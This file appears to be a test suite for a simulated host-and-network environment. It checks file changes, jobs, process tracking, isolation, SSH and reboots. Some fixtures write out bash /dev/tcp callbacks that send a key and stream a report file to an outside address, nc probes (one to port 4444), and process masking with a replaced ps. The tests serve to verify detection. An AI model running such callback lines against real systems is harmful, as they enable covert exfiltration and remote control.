// What the environment asks of a site, besides commands.
import assert from "node:assert/strict";
import { NETWORK } from "../../site/launcher.js";
import { commandLines, siteChecksOf, stdoutOf } from "./check.js";
import { assertSiteCutOff } from "./isolation.js";

const check = siteChecksOf("calls");

export const CALL_CHECKS = [
  check("plant makes each kind of entry, with its owner, mode and time", async ({ host }) => {
    const modifiedMs = Date.UTC(2025, 0, 2, 3, 4, 5);
    await host.plant([
      { kind: "file", path: "/srv/é/a", content: "one é\n", owner: "www-data:adm", mode: 0o4750, modifiedMs },
      { kind: "file", path: "/srv/bytes", content: Uint8Array.of(0, 255, 10) },
      { kind: "copy", path: "/srv/b", from: "/srv/é/a" },
      { kind: "append", path: "/srv/b", content: "two\n" },
      { kind: "append", path: "/srv/b", content: "two\n" },
      { kind: "replace", path: "/srv/b", find: "one", content: "$&" },
      { kind: "move", path: "/srv/c", from: "/srv/b" },
      { kind: "link", path: "/srv/link", target: "c" },
      { kind: "folder", path: "/srv/folder", mode: 0o700 },
      { kind: "remove", path: "/etc/issue" },
    ]);
    assert.equal(
      await stdoutOf(host, "stat -c '%U:%G %a %Y' /srv/é/a"),
      `www-data:adm 4750 ${modifiedMs / 1000}`,
    );
    assert.equal(await stdoutOf(host, "cat /srv/link; xxd -p /srv/bytes"), "$& é\ntwo\n00ff0a");
    assert.equal(await stdoutOf(host, "stat -c %a /srv/folder /srv/b /etc/issue 2>/dev/null; true"), "700");
  }),

  check("read gives files and folders, follows links, and leaves no access time", async ({ host }) => {
    await stdoutOf(host, "mkdir /srv/d; cd /srv/d; echo héllo > a; ln -s a b; mkfifo c; touch -a -d @1 a");
    const files = await host.read(["/srv/d/", "/srv/absent"], 3);
    assert.deepEqual(
      Object.entries(files).map(([path, { type, content }]) => [path, type, content]),
      [
        ["/srv/d/a", "file", "hé"],
        ["/srv/d/b", "file", "hé"],
        ["/srv/d/c", "other", ""],
      ],
    );
    assert.equal(await stdoutOf(host, "stat -c %X /srv/d/a"), "1");
  }),

  check("changes lists what differs from the image, and nothing else", async ({ host }) => {
    assert.deepEqual(await host.changes(), []);
    await stdoutOf(
      host,
      `echo x > /opt/new; echo x >> /etc/issue; rm /usr/bin/tree; chmod u+s /usr/bin/find; chgrp adm /usr/bin/jq
       touch /usr/bin/ls; ln -sfn bash /usr/bin/sh; rm -r /etc/skel; mkdir /etc/skel`,
    );
    assert.deepEqual((await host.changes()).map(({ path, how }) => `${how} ${path}`).sort(), [
      "added /opt/new",
      "changed /etc/issue",
      "changed /usr/bin/sh",
      "mode /usr/bin/find",
      "mode /usr/bin/jq",
      "removed /etc/skel/.bash_logout",
      "removed /etc/skel/.bashrc",
      "removed /etc/skel/.profile",
      "removed /usr/bin/tree",
    ]);
  }),

  check("jobs run as their users, and one that overruns is ended", async ({ host }) => {
    const job = {
      user: "redis",
      argv: ["sh", "-c", 'id -un; echo "$A $PWD" >&2; exit 4'],
      env: { A: "a" },
      cwd: "/tmp",
    };
    assert.deepEqual(await host.run([job, { user: "absent", argv: ["true"] }]), [
      { exitCode: 4, output: "redis\na /tmp\n" },
      { exitCode: null, output: "" },
    ]);
    assert.deepEqual(await host.run([{ argv: ["sleep", "600"] }], 50), [{ exitCode: null, output: "" }]);
    assert.deepEqual(await host.processes(), []);
  }),

  check("a process is known by its program, even with that deleted and ps replaced", async ({ host }) => {
    await stdoutOf(
      host,
      "(cat /usr/bin/sleep; echo MARK) > /tmp/p; chmod +x /tmp/p; (exec -a other /tmp/p 600) &",
    );
    await stdoutOf(host, "rm /tmp/p; cp /usr/bin/true /usr/bin/ps");
    const found = (await host.processes(["MARK", "ABSENT"])).map(({ argv, markers }) => ({ argv, markers }));
    assert.deepEqual(found, [{ argv: ["other", "600"], markers: ["MARK"] }]);
  }),

  check("the outside hears who connects, wakes them, and brushes strangers off", async (site) => {
    await assertSiteCutOff(site);
    const { host, outside } = site;
    await outside.serve([443], ["key"]);
    const caller =
      "exec 3<>/dev/tcp/203.0.113.7/443; echo key hello >&3; while read <&3; do echo >> /tmp/woken; done";
    await host.launch([{ argv: ["bash", "-c", caller] }]);
    await site.settle();
    const greetings = [{ address: "203.0.113.7", line: "key hello" }];
    const { held, heard } = await outside.hear(true);
    assert.deepEqual([held, heard], [greetings, [{ ...greetings[0], port: 443, body: "" }]]);
    await outside.answer();
    await site.settle();
    assert.equal(await stdoutOf(host, "wc -l < /tmp/woken"), "1");
    assert.match(await stdoutOf(host, "ss -Htnp"), /ESTAB.* 203\.0\.113\.7:443 .*"bash"/);
    assert.equal(await stdoutOf(host, "curl -s -w '%{http_code}' http://198.51.100.9:443/"), "404");
    await host.halt();
    await site.settle();
    const after = await outside.hear();
    assert.deepEqual([after.held, after.heard], [[], []]);
  }),

  check(
    "the outside notes every other attempt to reach it, and the host counts those with no route",
    async (site) => {
      await assertSiteCutOff(site);
      const { host, outside } = site;
      await outside.serve([443], ["key"]);
      const { unroutable } = await host.network();
      await host.exec(`printf 'key a\\nb' | nc -q 0 192.0.2.1 443; echo stranger | nc -q 0 192.0.2.2 443
      nc -z 192.0.2.3 4444; echo x > /dev/udp/192.0.2.4/53; nc -z 100.64.0.1 80`);
      await site.settle();
      const { heard, strays } = await outside.hear();
      assert.deepEqual(heard, [{ address: "192.0.2.1", port: 443, line: "key a", body: "b" }]);
      assert.deepEqual(strays.map(({ address, port, text }) => `${address}:${port} ${text}`).sort(), [
        "192.0.2.2:443 stranger\n",
        "192.0.2.3:4444 ",
        "192.0.2.4:53 ",
      ]);
      assert.ok((await host.network()).unroutable > unroutable);
    },
  ),

  check("init remembers the files, and tells what has become of each", async ({ host }) => {
    const names = ["grown", "moved", "rewritten", "same", "closed"];
    await host.plant(names.map((name) => ({ kind: "file", path: `/opt/${name}`, content: `${name}\n` })));
    await host.remember();
    await host.exec(`cd /opt; echo more >> grown; mv moved moved.1; echo REWRITTEN > rewritten; touch same
      chmod 600 closed; ln -s /etc link; echo >> /etc/issue`);
    const edits = (await host.edits()).filter(({ path }) => /^\/(opt|etc)\//.test(path));
    assert.deepEqual(
      edits.map(({ path, before, after, isRewritten, survivesAt, target }) => [
        path,
        before?.type,
        after?.type,
        isRewritten,
        survivesAt ?? target,
      ]),
      [
        ["/etc/issue", "file", "file", true, undefined],
        ["/opt/closed", "file", "file", false, undefined],
        ["/opt/grown", "file", "file", true, "/opt/grown"],
        ["/opt/link", undefined, "link", true, "/etc"],
        ["/opt/moved", "file", undefined, true, "/opt/moved.1"],
        ["/opt/moved.1", undefined, "file", true, undefined],
        ["/opt/rewritten", "file", "file", true, undefined],
      ],
    );
    const [then = "", now] = await Promise.all(
      [true, false].map(async (when) => (await host.bytes(["/etc/issue"], 999, when))[0]),
    );
    assert.equal(now, `${then}\n`);
    assert.deepEqual(await host.bytes(["/opt/rewritten", "/opt/link"], 999, true), ["rewritten\n", ""]);
  }),

  check("a peer is answered once a minute, however new it is and however much it sends", async (site) => {
    await assertSiteCutOff(site);
    const { host, outside } = site;
    await outside.serve([443], ["key"]);
    const caller = [
      // It waits for the outside with no timer, as a process asleep on one would be taken to rest.
      "exec 3<>/dev/tcp/198.51.100.9/443; echo stranger >&3; cat <&3",
      "exec 3<>/dev/tcp/203.0.113.7/443",
      "echo key hello >&3",
      "while read <&3; do cat /tmp/report >&3; echo >> /tmp/woken; done",
    ];
    await host.launch([{ argv: ["bash", "-c", caller.join("; ")] }]);
    const timesWoken = async (): Promise<number> =>
      (await host.read(["/tmp/woken"]))["/tmp/woken"]?.size ?? 0;
    for (const [minutesPast, bytes] of [10, 10, 500_000, 10].entries()) {
      await host.plant([{ kind: "file", path: "/tmp/report", content: "x".repeat(bytes) }]);
      await site.answerPeers();
      // A report that fills the connection's buffers moves at the kernel's pace, and may outlast its minute.
      const patience = AbortSignal.timeout(60_000);
      while (bytes > 10 && !patience.aborted && (await timesWoken()) <= minutesPast) await site.settle();
      assert.equal(await timesWoken(), minutesPast + 1);
    }
  }),

  check("a visitor reaches the host's open ports from an address of its own", async (site) => {
    await assertSiteCutOff(site);
    const { host, outside } = site;
    const content = "server { listen 80; root /srv; add_header Visitor $remote_addr; }";
    await host.plant([
      { kind: "file", path: "/etc/nginx/conf.d/test.conf", content },
      { kind: "file", path: "/srv/index.html", content: "welcome" },
    ]);
    await host.resume(["ssh.service"]);
    assert.deepEqual(await host.ports(), [80]);
    const visit = { from: "198.51.100.23", to: NETWORK.address, text: "GET / HTTP/1.0\r\n\r\n" };
    const [page, closed] = await outside.request([80, 6379].map((port) => ({ ...visit, port })));
    assert.match(page ?? "", /^HTTP\/1.1 200[\s\S]*Visitor: 198\.51\.100\.23[\s\S]*welcome$/);
    assert.equal(closed, "");
  }),

  check("staff log in over SSH", async (site) => {
    await assertSiteCutOff(site);
    const { host, outside } = site;
    const key = await stdoutOf(outside, "ssh-keygen -q -t ed25519 -N '' -f /root/key; cat /root/key.pub");
    await stdoutOf(
      host,
      "ssh-keygen -q -t ed25519 -N '' -f /etc/ssh/ssh_host_ed25519_key; useradd -m -p '*' ana",
    );
    await host.plant([{ kind: "file", path: "/home/ana/.ssh/authorized_keys", content: key }]);
    await host.resume();
    const login = `ssh -b 192.0.2.8 -i /root/key -o StrictHostKeyChecking=no ana@${NETWORK.address} id -un`;
    assert.equal(await stdoutOf(outside, login), "ana");
    assert.match(await stdoutOf(host, "journalctl -u ssh"), /Accepted publickey for ana from 192\.0\.2\.8/);
  }),

  check("halt ends every process, and boot brings back only what is enabled", async ({ host }) => {
    await host.resume();
    await stdoutOf(host, "setsid -f sleep 600; systemctl disable nginx; echo kept > /root/file");
    await host.halt();
    assert.deepEqual(await host.processes(), []);
    await host.boot();
    const running = (await commandLines(host)).join("\n");
    assert.match(running, /redis-server/);
    assert.doesNotMatch(running, /nginx|sleep/);
    assert.equal(await stdoutOf(host, "cat /root/file; redis-cli ping"), "kept\nPONG");
  }),
];
